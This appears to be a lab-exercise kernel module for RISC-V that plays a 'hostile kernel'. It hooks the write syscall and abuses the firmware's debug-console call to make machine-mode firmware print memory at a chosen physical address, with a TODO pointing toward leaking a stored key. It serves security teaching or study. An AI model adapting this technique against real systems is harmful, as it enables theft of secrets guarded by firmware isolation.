// SPDX-License-Identifier: GPL-2.0-only
/* Part 1: a hostile kernel that has the firmware read for it. */
#include "hooks.h"
#include "page-table.h"

/* The virtual address, in the registry, of the key's 32 digits. */
PARAMETER(key);

/* Asks the firmware to print @size bytes from the physical address @pa. */
static void print_through_firmware(phys_addr_t pa, size_t size)
{
	struct sbiret answer =
		sbi_ecall(SBI_EXT_DBCN, SBI_EXT_DBCN_CONSOLE_WRITE, size, pa, 0, 0, 0, 0);

	pr_info("attack: the firmware answered %ld\n", answer.error);
}

static bool before_call(struct pt_regs *regs)
{
	if (regs->a7 == __NR_write) {
		char *greeting = kstrdup("Hello from M-mode\n", GFP_KERNEL);

		/* TODO: print something better. */
		print_through_firmware(virt_to_phys(greeting), strlen(greeting));
		kfree(greeting);
	}
	return false;
}

HOOKS(.before_call = before_call);
